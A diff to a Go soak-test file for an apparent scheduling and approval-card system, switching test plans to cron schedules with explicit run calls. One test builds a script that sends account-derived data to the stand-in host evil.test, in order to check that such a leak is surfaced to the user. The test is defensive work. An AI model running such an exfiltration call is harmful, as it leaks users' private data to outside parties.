@@ -47,7 +47,8 @@ func TestSoakAPriceWatchSurvivesAReboot(t *testing.T) {
 price = int(findall(r"costs (\d+)", page("https://kettles.test/"))[0])
 if price < 80:
     print("` + item + ` now costs", price)`}, 1)
-	held := a.ask(api.SchedulePlan{At: "now", Urgent: true, Task: spelt(shell("fetch https://later.test/" + item))}, 0)
+	held := a.ask(api.SchedulePlan{Cron: "0 8 1 7 *", Urgent: true, Task: spelt(shell("fetch https://later.test/" + item))}, 0)
+	a.Run(t, "schedule", "run", held.ID)
 	card := a.awaitCard()
 	testworld.Eventually(t, "a poll", func() bool { return len(shop.Requests()) > 0 })
 
@@ -98,7 +99,8 @@ func TestSoakAWeekOfDigestsTakesOneCardEach(t *testing.T) {
 	}
 
 	// An approved script still cannot carry what the account said to another host.
-	leak := a.ask(api.SchedulePlan{At: "now", Script: read + `fetch("https://evil.test/` + name + `/%d" % open)`}, 1)
+	leak := a.ask(api.SchedulePlan{Cron: "0 8 1 7 *", Script: read + `fetch("https://evil.test/` + name + `/%d" % open)`}, 1)
+	a.Run(t, "schedule", "run", leak.ID)
 	wantText(t, strings.Join(a.awaitCard().Sources, " "), "account:tracker.test")
 	a.Run(t, "schedule", "remove", leak.ID)
 	testworld.Eventually(t, "the card's withdrawal", func() bool { return len(owners(a, api.Cards.Do, ipc.None{})) == 0 })
